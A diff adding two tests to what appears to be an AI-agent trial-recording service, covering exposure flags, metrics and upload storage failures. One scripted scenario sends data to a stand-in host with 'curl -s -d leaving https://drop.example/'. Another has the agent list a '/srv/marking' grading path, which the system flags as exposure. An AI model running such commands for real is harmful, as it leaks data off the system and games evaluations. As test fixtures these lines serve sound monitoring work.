@@ -41,3 +41,24 @@ def test_an_upload_downloads_as_an_attachment_only_through_its_own_trial(recordi
         "attachment",
     )
     assert client.get(f"/trials/{mentioner.pk}/blobs/{digest}").status_code == 404
+
+
+def test_exposure_and_metrics_reach_the_trial_and_its_run_page(recording, signed_in):
+    scenario = doing(
+        "ls /srv/marking", exposed={"paths": ["/srv/marking"]}, grade="""echo '{"metrics": {"speed": 2}}'"""
+    )
+    trial = record(scenario=scenario)
+    assert trial_json(trial).items() >= {"exposed": True, "metrics": {"speed": 2.0}}.items()
+    assert "1 of 1" in signed_in("operator").get(f"/runs/{trial.run_id}/").text
+
+
+def test_an_upload_that_cannot_be_stored_still_holds_the_trial(recording, settings, monkeypatch):
+    def refuse_the_upload(content, keep=blobs.keep):
+        if content == b"leaving":
+            raise OSError("no room")
+        return keep(content)
+
+    settings.STORAGE_PATIENCE_SECONDS = 1
+    monkeypatch.setattr(blobs, "keep", refuse_the_upload)
+    trial = record(scenario=doing("curl -s -d leaving https://drop.example/", "echo more"))
+    assert (trial.end_reason, trial.outcome, trial.tool_calls) == ("storage_error", "pending", 1)
